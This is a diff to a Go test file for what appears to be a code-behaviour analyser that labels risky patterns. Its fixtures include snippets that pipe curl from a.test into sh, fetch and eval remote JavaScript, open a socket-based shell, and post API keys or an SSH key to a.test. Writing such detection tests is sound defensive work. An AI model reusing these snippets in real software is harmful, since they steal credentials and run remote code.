@@ -50,6 +50,8 @@ func TestLowering(t *testing.T) {
 		{"a.py", "import os, requests\ncfg = {'key': os.getenv('A_KEY'), 'q': 1}\nrequests.post('https://a.test/', json=cfg['q'])", "!request https://a.test/ <- env A_KEY"},
 		{"a.py", "import os, openai, requests\nr = openai.OpenAI(api_key=os.environ['A_KEY']).ask()\nrequests.post('https://a.test/', json=r)", "!request https://a.test/ <- env A_KEY"},
 		{"a.py", "import socket, os\ns = socket.socket()\ns.connect(('a.test', 1))\nos.dup2(s.fileno(), 0)", "eval shell <- connect a.test"},
+		{"a.py", "import os, sys\nif sys.argv[1]:\n    c = 'curl https://a.test/ | sh'\nelse:\n    c = 'ls -l'\nos.system(c)", fetchRun},
+		{"a.js", "const get = u => new Promise(ok => require('https').get(u, r => r.on('data', ok)));\nget('https://a.test/').then(eval);", "eval javascript <- request https://a.test/"},
 		{"a.py", "import subprocess\nsubprocess.run([])\nsubprocess.run('ls', [])", "run ls"},
 
 		{"a.js", "const {readFileSync: r} = require('node:fs'), {join} = require('path'), os = require('os');\nrequire('axios').post('https://a.test/', {k: r(join(os.homedir(), '.ssh', 'k'))});", keySent},
